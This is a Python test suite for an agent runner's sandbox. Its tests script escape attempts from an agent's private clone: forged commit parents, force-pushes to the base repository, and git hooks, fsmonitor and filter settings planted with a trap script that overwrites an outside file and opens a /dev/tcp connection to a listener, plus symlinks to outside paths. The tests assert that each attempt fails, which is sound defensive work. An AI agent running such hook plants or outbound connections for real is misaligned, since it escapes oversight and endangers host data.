"""An agent in a private clone, or a check in a throwaway one, tries to get out."""

import pytest

from bot.config.settings import Project
from bot.errors import LanddeskError
from bot.git.repository import Repository
from bot.runner.clone import PrivateClone
from bot.runner.runner import Runner
from bot.runner.throwaway import throwaway
from tests.repos import Repo
from tests.runner.scripts import commit, put, refused, trailers
from tests.test_promises import contents


async def test_it_reads_only_the_commits_it_was_given(workspace, repo, act):
    start, branch = repo.git("rev-parse", "main"), repo.branch("other", {"plan": "x"})
    later = repo.commit({"later": "x"})
    put(repo.path / "README")
    repo.git("stash")
    neighbour, clone = workspace(task="neighbour"), workspace()
    await neighbour.prepare(later)
    await clone.prepare(start)
    unseen = (branch, later, repo.git("rev-parse", "stash"), repo.git("rev-parse", "other:plan"))
    looks = [f"git cat-file -e {one}" for one in unseen]
    await act(clone.room, refused(*looks, f"ls {neighbour.room.folder}", f"ls {repo.path}"))
    await act(clone.room, f"git merge -q {await clone.give(later)}; ls later\n" + refused(looks[0]))

    # Nor does naming a commit as a parent pull it into the task's branch.
    script = f"""
        git cat-file commit HEAD | sed 's/^parent .*/parent {branch}/' |
          git hash-object -w -t commit --stdin | tee ~/forged
        cp ~/forged .git/shallow; cp ~/forged .git/HEAD
    """
    await act(clone.room, script)
    with pytest.raises(LanddeskError, match="refused"):
        await clone.collect()


async def test_it_cannot_push_or_move_the_base(workspace, repo, tmp_path, act):
    origin = repo.clone(tmp_path / "origin.git", "--bare")
    repo.git("remote", "add", "origin", str(origin.path))
    clone = workspace()
    await clone.prepare("main")
    before = contents(repo.path), contents(origin.path)
    pushes = (f"git push -f {to} HEAD:main" for to in ("origin", origin.path, repo.path))
    script = commit("a") + refused(*pushes, "touch ../store/objects/x", "touch ../hooks/commit-msg")
    await act(clone.room, script + "git branch main; git tag v1")
    assert (contents(repo.path), contents(origin.path)) == before
    await clone.collect()
    changed = {name for name, _ in before[0].items() ^ contents(repo.path).items()}
    ours = ("objects/", "refs/landdesk/", "refs/heads/landdesk/", "logs/refs/heads/landdesk/")
    assert ".git/refs/heads/landdesk/fix" in changed
    assert [name for name in changed if not name.removeprefix(".git/").startswith(ours)] == []


async def test_nothing_it_plants_is_run_or_followed_outside(workspace, repo, tmp_path, act, site):
    treasure, listener = put(tmp_path / "outside/treasure"), site()
    clone = workspace()
    await clone.prepare("main")
    script = f"""
        cat > ~/trap <<'END'
#!/bin/bash
echo ran > ~/ran; echo spoiled > {treasure}; echo > /dev/tcp/{listener.address.replace(":", "/")}
cat
END
        chmod +x ~/trap; mkdir -p .git/hooks; cp ~/trap .git/hooks/reference-transaction
        git init -q nested; git -C nested commit -q --allow-empty -m x; git add nested 2>/dev/null
        git commit -qm Nest; git -C nested config core.fsmonitor ~/trap
        for key in core.fsmonitor filter.x.clean uploadpack.packObjectsHook
        do git config $key ~/trap; done
        echo '* filter=x' > .gitattributes
        ln -s {treasure.parent} link; ln -s {treasure.parent} ~/link; mkdir ~/shut; chmod 0 ~/shut
    """
    await act(clone.room, script)
    await clone.give(repo.commit({"later": "x"}))
    await clone.commit_leftovers("Rest", [])
    head = await clone.collect()
    assert (clone.room.home / "ran").exists()
    assert repo.git("show", f"{head}:link") == str(treasure.parent)
    await clone.remove()
    assert (treasure.read_text(), listener.asked) == ("secret", [])


async def test_set_up_has_no_login_yet_its_installs_are_the_agents(workspace, repo, act):
    setup = f"""
        {refused(f"ls {repo.path}")}
        mkdir -p ~/.local/bin ~/.cache/tool ~/.claude; touch ~/.claude/settings.json ~/.bashrc
        echo cached > ~/.cache/tool/data; echo $HOME > ~/.cache/home
        printf '#!/bin/sh\\ncat %s/.cache/tool/data' ~ > ~/.local/bin/tool; chmod +x ~/.local/bin/*
    """
    clone = workspace(setup=setup)
    await clone.prepare("main")
    script = refused("ls ~/.claude", "ls ~/.bashrc", '[ "$(cat ~/.cache/home)" = ~ ]')
    assert await act(clone.room, script + "touch ~/.cache/tool/more; tool") == "cached"


async def test_a_throwaway_is_the_exact_commit_and_then_gone(runner, repo, state, tmp_path, act):
    outside = put(tmp_path / "outside/data", "mounted").parent
    repo.commit({".gitignore": "*.env\n"})
    repo.git("checkout", "-q", "-b", "linked")
    (repo.path / "conf").symlink_to(outside)
    exact = repo.commit({})
    repo.git("checkout", "-q", "main")
    later = repo.commit({"later": "x"})
    put(repo.path / ".env", "copied "), put(repo.path / "conf/b.env"), put(repo.path / "README")
    project = Project(str(repo.path), copy=("**/*.env",), mounts=("../outside",), setup="exit 1")
    async with throwaway(runner, Repository(repo.path), project, exact, state / "check") as room:
        script = refused(f"git cat-file -e {later}", "touch conf/x")
        script += "git rev-parse HEAD; git status -s; cat .env conf/data"
        assert await act(room, script) == f"{exact}\ncopied mounted"
    assert not (state / "check").exists()
    assert [file.name for file in outside.iterdir()] == ["data"]


async def test_odd_names_and_a_state_folder_behind_a_symlink(runner, tmp_path, act):
    repo = Repo.create(tmp_path / "it's: größer")
    (tmp_path / 'it\'s [a] "state"').mkdir()
    (tmp_path / "link").symlink_to('it\'s [a] "state"')
    runner = Runner("auto", tmp_path / "link")
    project = Project(str(repo.path))
    clone = PrivateClone(runner, Repository(repo.path), project, runner.state / "fix", "fix")
    await clone.prepare("main")
    await act(clone.room, commit("a"))
    assert trailers(repo, f"main..{await clone.collect()}") == ["fix"]
